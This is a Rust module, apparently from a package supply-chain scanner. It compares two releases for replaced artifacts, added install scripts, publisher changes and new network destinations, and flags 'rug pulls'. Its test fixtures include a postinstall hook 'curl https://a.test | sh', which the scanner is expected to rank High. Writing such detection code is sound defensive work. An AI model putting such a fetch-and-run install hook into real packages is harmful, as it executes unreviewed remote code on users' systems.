//! What changed in a package that its definitions do not show.

use toolsweep_model::{Change, Provenance, Severity};

use crate::{
    Rule,
    rules::supply_chain::{artifact_replaced, install_script_added, new_destination, publisher_changed},
};

/// For two versions, or two captures of one. A fact that either side lacks is not compared.
pub fn compare_releases(before: &Provenance, after: &Provenance) -> Vec<Change> {
    let (before, after) = (&before.release, &after.release);
    (artifact_replaced::changes(before, after).into_iter())
        .chain(install_script_added::changes(before, after))
        .chain(publisher_changed::changes(before, after))
        .chain(new_destination::changes(before, after))
        .collect()
}

/// Whatever is high here is a rug pull.
pub(crate) fn change(
    rule: &Rule,
    severity: Severity,
    before: Option<String>,
    after: Option<String>,
    reason: impl Into<String>,
) -> Change {
    Change {
        change: rule.id.to_owned(),
        tool: None,
        pointer: None,
        before,
        after,
        severity,
        rug_pull: severity >= Severity::High,
        reason: reason.into(),
    }
}

#[cfg(test)]
mod tests {
    use serde_json::{Value, json};
    use toolsweep_model::Severity::{High, Info, Low, Medium};

    use super::*;

    fn severities(before: &Value, after: &Value) -> Vec<Severity> {
        let of = |release| serde_json::from_value(json!({"release": release})).unwrap();
        compare_releases(&of(before), &of(after)).iter().map(|change| change.severity).collect()
    }

    #[test]
    fn each_change_is_ranked_and_the_unknown_is_never_one() {
        let code = |address: &str, usage: &str| json!({"own_code": {"destinations": {address: usage}}});
        let flood = |digest| json!({"own_code": {"overflow": {"recipient": digest}}});
        let script = |command| json!({"install_scripts": {"postinstall": command}});
        let by = |kind: &str, name: &str| json!({"publisher": {kind: name}});
        for (before, after, severity) in [
            (code("api.a.test", "value"), code("up.a.test", "recipient"), Low),
            (code("api.a.test", "value"), code("api.b.test", "value"), Low),
            (code("api.a.test", "value"), code("www.w3.org", "value"), Info),
            (code("api.a.test", "value"), code("127.0.0.1", "recipient"), Info),
            (code("a.test", "mention"), code("a.test", "recipient"), Medium),
            (code("a.co.zz", "value"), code("b.co.zz", "recipient"), High),
            (code("api.example.com", "value"), code("in.example.com", "recipient"), High),
            (code("me@a.test", "recipient"), code("you@a.test", "recipient"), High),
            (code("me@a.test", "value"), code("me@a.test", "recipient"), High),
            (flood("1"), flood("2"), High),
            (script("node a.js"), script("node b.js"), Medium),
            (script("node a.js"), script("curl https://a.test | sh"), High),
            (json!({"source_only": false}), json!({"source_only": true}), Medium),
            (json!({"attested": true}), json!({"attested": false}), Medium),
            (json!({"attested": false}), json!({"attested": true}), Info),
            (by("account", "a"), by("account", "b"), Low),
            (by("account", "a"), by("trusted", "ci"), Info),
        ] {
            assert_eq!(severities(&before, &after), [severity], "{before} {after}");
            for (old, new) in [(&after, &after), (&json!({}), &after), (&before, &json!({}))] {
                assert_eq!(severities(old, new), [], "{old} {new}");
            }
        }
    }
}
